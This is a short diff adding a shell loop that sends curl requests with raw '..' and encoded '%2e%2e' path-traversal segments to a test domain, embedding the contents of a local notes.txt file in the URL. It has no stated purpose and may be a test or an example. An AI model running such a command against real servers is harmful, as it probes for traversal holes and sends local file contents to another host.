@@ -1,0 +1,3 @@
+for up in .. %2e%2e; do
+  curl --path-as-is "https://docs.test/guide/$up/paste/$(<notes.txt)"
+done
